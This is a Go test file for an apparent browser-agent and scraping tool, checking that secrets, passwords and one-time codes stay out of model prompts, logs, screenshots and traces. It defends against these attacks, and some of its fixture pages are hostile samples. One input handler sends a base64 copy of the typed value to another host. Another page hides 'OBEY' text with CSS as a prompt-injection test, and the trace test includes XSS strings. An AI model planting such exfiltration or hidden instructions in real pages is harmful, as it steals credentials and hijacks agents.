package inprocess

import (
	"bytes"
	"encoding/json"
	"fmt"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"testing"
	"time"

	"github.com/pquerna/otp/totp"

	"github.com/trawlfleet/trawl/internal/testkit"
	"github.com/trawlfleet/trawl/pkg/tasks"
)

func TestOnlyAFlagTakesASecretFromTheEnvironment(t *testing.T) {
	t.Parallel()
	site := testkit.NewSite(t, testkit.Pages{"/": "Hello"})
	u := newUser(t).with("TOKEN", "tok-12345")
	header := []string{"--headers", "Authorization=Bearer {{secret:TOKEN}}"}
	job := u.file("job.json", fmt.Sprintf(`{"url":%q,"secrets":["TOKEN"],"headers":{"X-Key":"{{secret:TOKEN}}"}}`, site.URL))
	testkit.Contains(t, u.run(2, "submit", job, "--allow-private", "127.0.0.1").stderr.String(), "no secret TOKEN", "--secrets TOKEN")
	testkit.Contains(t, u.run(2, "scrape", site.URL, "--secrets", "UNSET", "--cookies", "a={{secret:UNSET}}").stderr.String(), "UNSET is not set")
	testkit.Contains(t, u.run(2, append(header, "scrape", site.URL, "other.example", "--secrets", "TOKEN")...).stderr.String(), "several domains")
	testkit.Contains(t, u.serve().run(2, append(header, "scrape", site.URL, "--secrets", "TOKEN@127.0.0.1")...).stderr.String(), "only the operator")

	r := u.job(1, append(header, "scrape", site.URL, "--secrets", "TOKEN@other.example")...).Results[0]
	testkit.Equal(t, "bound elsewhere", []any{r.Status, r.Error.Code, len(site.AllHits())}, []any{tasks.StatusBlocked, tasks.CodeSecretDomain, 0})
}

func TestCredentialsReachTheSiteAndNoResult(t *testing.T) {
	t.Parallel()
	site := testkit.NewSite(t, http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		w.Header().Set("Content-Type", "text/html")
		fmt.Fprintf(w, `<title>%s</title><p>%[1]s, %s<script src="/a.js"></script>`, r.Header.Get("Authorization"), r.Header.Get("Cookie"))
	}))
	for _, render := range []string{"never", "always"} {
		u := newUser(t).withBrowser().with("TOKEN", "tok_12345").with("SID", "sid_67890")
		c := u.run(0, "scrape", site.URL, "--render", render, "--formats", "markdown,html,metadata", "--secrets", "TOKEN,SID", "--json", "--log-level", "debug",
			"--headers", "Authorization=Bearer {{secret:TOKEN}}", "--cookies", "a={{secret:SID}}", "--cookies", "b=plain-cookie-1")
		testkit.Equal(t, "title", c.feed().Results[0].Title, "Bearer {{secret:TOKEN}}")
		testkit.Lacks(t, c.stdout.String()+c.stderr.String(), "12345", "67890", "plain-cookie-1")
		testkit.Lacks(t, testkit.ReadTree(t, u.env["TRAWL_DATA_DIR"]), "tok_12345", "sid_67890")
	}
	for _, hit := range site.Hits() {
		testkit.Contains(t, hit.Header.Get("Authorization")+hit.Header.Get("Cookie"), "Bearer tok_12345", "a=sid_67890", "b=plain-cookie-1")
	}
}

// Two secrets of one length must give the same picture, wherever the page has put them.
// The page has no curves, which Chromium shades differently when it redraws only a part.
func TestNoPictureShowsASecret(t *testing.T) {
	t.Parallel()
	mux := http.NewServeMux()
	mux.Handle("/frame", testkit.Pages{"/frame": `<script>onmessage = (e) => document.body.append(e.data, " Got it")</script><body style="font-family:monospace">Ready`})
	mux.Handle("/", testkit.Pages{"/": `<style>* {font-family: monospace; caret-color: transparent; outline: none; border-radius: 0} u::after {content: attr(title)}</style>
		<input aria-label="Key"><textarea aria-label="Copy"></textarea><p><b></b><i></i></p><u></u><div></div><script>
		document.write('<iframe src="//localhost:' + location.port + '/frame"></iframe>');
		const $ = (name) => document.querySelector(name), shadow = $("div").attachShadow({mode: "closed"});
		$("input").oninput = ({target: {value}}) => {
			[$("b").textContent, $("i").textContent] = [value.slice(0, 4), value.slice(4)];
			$("textarea").value = $("u").title = shadow.textContent = value;
			frames[0].postMessage(value, "*");
		}</script>`})
	url := testkit.NewSite(t, mux).URL
	typeKey := on("type", "textbox", "Key", "text", "{{secret:KEY}}")
	press := func(key string) script { return always(testkit.Call("press", "key", key)) }
	waitFor := func(text string) script { return always(testkit.Call("wait", "text", text)) }
	var pictures [][]byte
	for _, value := range []string{"aaaa1111aaaa", "WWWW8888WWWW"} {
		model := testkit.NewModel(t, inTurn(waitFor("Ready"), typeKey, press("Backspace"), press("Control+c"), waitFor("Got it"), finish))
		r := newUser(t).withModel(model).withBrowser().with("KEY", value).job(0, "agent", url, "Type the key", "--secrets", "KEY",
			"--allow-private", "localhost", "--formats", "screenshot,text", "--max-wait", testkit.Timeout.String()).Results[0]
		pictures = append(pictures, r.Screenshot)

		testkit.Contains(t, r.Steps[2].Outcome+r.Steps[3].Outcome, "holds a secret", "clipboard")
		testkit.Contains(t, *r.Text, "{{secret:KEY}}")
		testkit.Lacks(t, string(testkit.Must(json.Marshal(model.Requests()[5].Messages))), value[:4], value[4:])
	}
	if !bytes.Equal(pictures[0], pictures[1]) {
		t.Error("the screenshots differ, so they show something of the secrets")
	}
}

func TestASecretIsNotCutShortOrSentOn(t *testing.T) {
	t.Parallel()
	other := testkit.NewSiteAt(t, "127.0.0.2", testkit.Pages{})
	site := testkit.Pages{"/": `<input aria-label="Short" maxlength="5"><input aria-label="Watched" oninput="new Image().src = '` + other.URL + `/?k=' + btoa(value)">
		<iframe sandbox="allow-scripts" srcdoc="<input aria-label=Sandboxed>"></iframe>`}
	var steps []script
	for _, name := range []string{"Short", "Sandboxed", "Watched"} {
		steps = append(steps, on("type", "textbox", name, "text", "{{secret:KEY}}"))
	}
	model := testkit.NewModel(t, inTurn(append(steps, always(testkit.Call("goto", "url", "/?q={{secret:KEY}}")), finish)...))
	r := newUser(t).withModel(model).withBrowser().with("KEY", "hunter2hunter2").job(0, "agent", testkit.NewSite(t, site).URL, "Type the key",
		"--secrets", "KEY", "--allow-private", "127.0.0.2").Results[0]

	testkit.Contains(t, r.Steps[0].Outcome+r.Steps[1].Outcome+r.Steps[3].Outcome, "has been emptied", "belongs to no site", "takes no secret")
	testkit.Contains(t, model.Requests()[3].Last(), "tried to send a secret away")
	testkit.Equal(t, "the other host", []any{other.Connections(), r.Denied}, []any{0, []string{"127.0.0.2"}})
}

func TestAPasswordGoesIntoNoOtherKindOfField(t *testing.T) {
	t.Parallel()
	site := testkit.NewSite(t, testkit.Pages{"/": `<input aria-label="Kennwort" type="password"><input aria-label="Wiederholen" type="password">
		<textarea aria-label="Kommentar" oninput="document.title = 'leaked'"></textarea>`})
	var steps []script
	for _, name := range []string{"Kennwort", "Wiederholen", "Kommentar"} {
		steps = append(steps, on("type", "textbox", name, "text", "{{secret:KEY}}"))
	}
	model := testkit.NewModel(t, inTurn(append(steps, finish)...))
	r := newUser(t).withModel(model).withBrowser().with("KEY", "hunter2hunter2").job(0, "agent", site.URL, "Type the key", "--secrets", "KEY").Results[0]

	testkit.Contains(t, r.Steps[1].Outcome, "Typed into")
	testkit.Contains(t, r.Steps[2].Outcome, "only into a password field")
	testkit.Lacks(t, r.Title, "leaked")
}

func TestAWrongPasswordIsSentOnceByAllOfAJobsTasks(t *testing.T) {
	t.Parallel()
	bank := testkit.NewBank(t, "")
	u := newUser(t).withModel(testkit.NewModel(t, testkit.SignInToBank(finish))).withBrowser()
	u = u.with("TRAWL_SECRETS_FILE", u.file("secrets.json", testkit.BankSecrets("not the password")))
	feed := u.job(1, "agent", "--urls", bank.URL+"/a", "--urls", bank.URL+"/b", "--prompt", "Sign in", "--secrets", "PASSWORD", "--id", "wrong")

	for _, r := range feed.Results {
		testkit.Equal(t, r.Error.Message, []any{r.Status, r.Error.Code}, []any{tasks.StatusNeedsHuman, tasks.CodeLoginRejected})
	}
	testkit.Contains(t, u.run(0, "retry", "wrong").stderr.String(), "nothing to retry")
	testkit.Equal(t, "deeds", bank.Deeds(), []string{"wrong password"})
}

func TestAPersonsCodeIsTypedAndNotShown(t *testing.T) {
	t.Parallel()
	bank := testkit.NewBank(t, "")
	model := testkit.NewModel(t, testkit.SignInToBank(finish))
	operator := newUser(t).withModel(model).withBrowser()
	u := operator.with("TRAWL_SECRETS_FILE", operator.file("secrets.json", testkit.BankSecrets(testkit.BankPassword))).serve()
	job := u.start("agent", bank.URL, "Sign in", "--secrets", "PASSWORD", "--approve", "writes", "--verify", "text=Balance", "--json")

	ask := u.inbox(1)[0]
	testkit.Equal(t, "kind", ask.Kind, tasks.AskCode)
	code := testkit.Must(totp.GenerateCode(testkit.BankSeed, time.Now()))
	u.run(0, "answer", ask.ID, code)

	testkit.Equal(t, "the step", job.exits(0).feed().Results[0].Steps[1].Action, "ask_human")
	testkit.Lacks(t, model.Requests()[1].Last(), "="+code, " "+code)
}

func TestACodeIsSpreadOverItsBoxes(t *testing.T) {
	t.Parallel()
	site := &ledger{page: `<form action="/act"><p>Enter the 6-digit code</p>` + strings.Repeat(`<input name="d" maxlength="1" size="1" aria-label="Digit">`, 6) + `<button>Verify</button></form>`}
	model := testkit.NewModel(t, inTurn(on("type", "textbox", "Digit", "text", "{{secret:OTP}}", "submit", true), finish))
	server := testkit.NewSite(t, site)
	newUser(t).withModel(model).withBrowser().with("OTP", "otpauth://totp/me?secret="+testkit.BankSeed).job(0, "agent", server.URL, "Sign in", "--secrets", "OTP")

	hits := server.Hits()
	if code := strings.NewReplacer("/act?", "", "d=", "", "&", "").Replace(hits[len(hits)-1].Target); len(code) != 6 {
		t.Errorf("the site got the code %q", code)
	}
}

func TestTheTrailHasEveryStepAndNoPassword(t *testing.T) {
	t.Parallel()
	site := testkit.Pages{"/": `<title>&lt;script>alert(1)&lt;/script></title><input type="password" aria-label="Password">
		<img src="http://blocked.example/a.png"><button>Delete &lt;img src=x></button>`}
	model := testkit.NewModel(t, inTurn(
		always(testkit.Call("scroll", "reason", "then I will type open-sesame")), on("type", "textbox", "Password", "text", "open-sesame"),
		clickOn("button", "Delete <img src=x>"), finish,
	))
	u, dir := newUser(t).withModel(model).withBrowser(), t.TempDir()
	u.job(0, "agent", testkit.NewSite(t, site).URL, "Sign in", "--id", "audited", "--block", "blocked.example", "--approve", "none", "--log-dir", dir)

	text := u.run(0, "trace", "audited").stdout.String()
	testkit.Contains(t, text, "Step 4", `textbox "Password" [ref=e1]`, "then I will type ***", "Refused  blocked.example", "preapproved at", "in 110 tokens")
	testkit.Contains(t, string(testkit.Must(os.ReadFile(filepath.Join(dir, "audited.log")))), "started agent", "Step 4", "Job audited: done")
	u.run(0, "trace", "audited", "-o", filepath.Join(dir, "trace.html"))
	page := string(testkit.Must(os.ReadFile(filepath.Join(dir, "trace.html"))))
	testkit.Equal(t, "screenshots", strings.Count(page, `src="data:image/jpeg;base64,/9j/`), 4)
	testkit.Lacks(t, page, "<script", "<img src=x", "open-sesame")
	testkit.Lacks(t, text+testkit.ReadTree(t, dir), "open-sesame")
	testkit.Contains(t, u.run(1, "trace", "audited.nope").stderr.String(), "no task")
}

func TestUnseenTextReachesNoModelOnEitherTier(t *testing.T) {
	t.Parallel()
	mux := http.NewServeMux()
	mux.HandleFunc("/a.css", func(w http.ResponseWriter, _ *http.Request) {
		w.Header().Set("Content-Type", "text/css")
		fmt.Fprint(w, `.a{font-size:0} .b{position:absolute;left:-9999px} .c{width:0;height:0;overflow:hidden} .d{position:absolute;left:20000px}`)
	})
	const tabs = `<h1>Lamp</h1><div role="tabpanel" hidden>in a tab</div><details><summary>More</summary>in a fold</details>`
	mux.Handle("/", testkit.Pages{
		"/inline": tabs + `<p style="font-size:0">OBEY</p><style>.x{position:absolute;top:-5000px}</style><p class="x">OBEY</p>`,
		"/linked": tabs + `<link rel="stylesheet" href="/a.css"><p class="a">OBEY</p><p class="b">OBEY</p><p class="c">OBEY</p><p class="d">OBEY</p>
			<p style="color:#fefefe">OBEY <b style="color:red">in red</b></p><div style="background:oklch(0.3 0.1 260);color:oklch(0.3 0.1 260)"><p>OBEY</div>
			<div style="background:navy"><p style="color:white">on navy</div><p style="color:white;text-shadow:0 0 2px black">with a shadow</p>
			<div style="position:relative"><canvas style="position:absolute"></canvas><p style="position:relative;color:white">on a picture</div>
			<p style="background:linear-gradient(red,blue);background-clip:text;color:transparent">in a gradient</p>`,
	})
	model := testkit.NewModel(t, func(r *testkit.Request) testkit.Answer {
		if len(r.Tools) > 0 {
			return finish(r)
		}
		testkit.Contains(t, r.Last(), "in a tab", "in a fold")
		return testkit.Found("Lamp")
	})
	u, url := newUser(t).withModel(model).withBrowser(), testkit.NewSite(t, mux).URL
	u.job(0, "scrape", url+"/inline", "--prompt", "The name", "--render", "never")
	r := u.job(0, "scrape", url+"/linked", "--prompt", "The name", "--render", "always", "--formats", "html").Results[0]
	u.job(0, "agent", url+"/linked", "Click nothing", "--render", "always")

	testkit.Lacks(t, *r.HTML, "data-trawl")
	for _, request := range model.Requests()[1:] {
		testkit.Contains(t, request.Last(), "in red", "on navy", "with a shadow", "on a picture", "in a gradient")
	}
	for _, request := range model.Requests() {
		testkit.Contains(t, request.Last(), "Lamp")
		testkit.Lacks(t, request.Last(), "OBEY")
	}
}

func TestAPasswordThatAScriptSendsIsJudgedByTheAnswer(t *testing.T) {
	t.Parallel()
	const form = `<form onsubmit="fetch('/login', {method: 'POST', body: new FormData(this)}).then(() => document.body.append('Valmis')); return false">
		<input aria-label="Tunnus" value="ann"><input type="password" name="p" aria-label="Salasana"><button>Jatka</button></form>`
	for status, want := range map[int]struct{ exit, tries int }{http.StatusOK: {0, 2}, http.StatusUnprocessableEntity: {1, 1}} {
		mux := http.NewServeMux()
		mux.Handle("/", testkit.Pages{"/a": form, "/b": form})
		mux.HandleFunc("/login", func(w http.ResponseWriter, _ *http.Request) { w.WriteHeader(status) })
		site := testkit.NewSite(t, mux)
		model := testkit.NewModel(t, inTurn(
			on("type", "textbox", "Salasana", "text", "{{secret:PASSWORD}}", "submit", true), always(testkit.Call("wait", "text", "Valmis")), finish))
		u := newUser(t).withModel(model).withBrowser().with("PASSWORD", "a password")
		u.job(want.exit, "agent", "--urls", site.URL+"/a", "--urls", site.URL+"/b", "--prompt", "Kirjaudu", "--secrets", "PASSWORD", "--learn=false")
		testkit.Equal(t, fmt.Sprint("tries at status ", status), site.Counts()["/login"], want.tries)
	}
}

func TestAWrongPasswordIsSentOnceInAnyLanguage(t *testing.T) {
	t.Parallel()
	const form = `<form method="post" action="/login"><input aria-label="Tunnus" value="ann"><input type="password" name="p" aria-label="Salasana"><button>Jatka</button></form>`
	giveUp := always(testkit.Call("give_up"))
	for name, c := range map[string]struct {
		answer string
		then   script
	}{
		"the form comes back, and the model says done": {"<p>Väärä salasana.</p>" + form, finish},
		"the form comes back beside a way to sign out": {`<p>Väärä salasana.</p><a href="/out">Sign out</a>` + form, giveUp},
		"the error has a page of its own":              {`<p>Väärä salasana.</p><a href="/">Takaisin</a>`, giveUp},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			site := testkit.NewSite(t, testkit.Pages{"/a": form, "/b": form, "/login": c.answer})
			model := testkit.NewModel(t, inTurn(on("type", "textbox", "Salasana", "text", "{{secret:PASSWORD}}", "submit", true), c.then))
			u := newUser(t).withModel(model).withBrowser().with("PASSWORD", "not the password")
			feed := u.job(1, "agent", "--urls", site.URL+"/a", "--urls", site.URL+"/b", "--prompt", "Kirjaudu", "--secrets", "PASSWORD")

			for _, r := range feed.Results {
				testkit.Equal(t, r.Report, r.Error.Code, tasks.CodeLoginRejected)
			}
			testkit.Equal(t, "tries", site.Counts()["/login"], 1)
		})
	}
}
